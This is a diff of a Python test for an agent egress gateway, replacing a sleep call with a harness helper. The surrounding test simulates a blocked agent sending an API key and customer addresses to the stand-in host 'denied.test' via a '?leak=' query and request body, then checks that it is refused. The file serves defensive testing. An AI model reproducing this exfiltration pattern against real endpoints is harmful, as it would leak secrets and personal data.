@@ -6,11 +6,10 @@ import itertools
 import json
 import os
 import sqlite3
-import time
 
 import pytest
 
-from harness import API, api_with, hygiene
+from harness import API, api_with, hygiene, let_time_pass
 from harness.bodies import JSON, tool_call
 from harness.githost import GitHost
 from harness.h2_client import H2Client
@@ -81,7 +80,7 @@ def test_what_a_blocked_agent_tried_to_send_is_kept_encrypted_and_without_keys(g
                         + profile("default", "rules = api") + profile("private", "record = no"))
     late = agent.tunnel("denied.test")
     late.send_request("POST", f"/?leak={gate.keys['api']}", {"Content-Length": 28 + len(gate.keys["api"])})
-    time.sleep(0.02)
+    let_time_pass(0.02)  # so that the body comes apart from its head
     late.send(f"the customers' addresses and{gate.keys['api']}".encode())
     assert late.response().refusal == (403, "no_rule")
     stolen = gate.new_key()
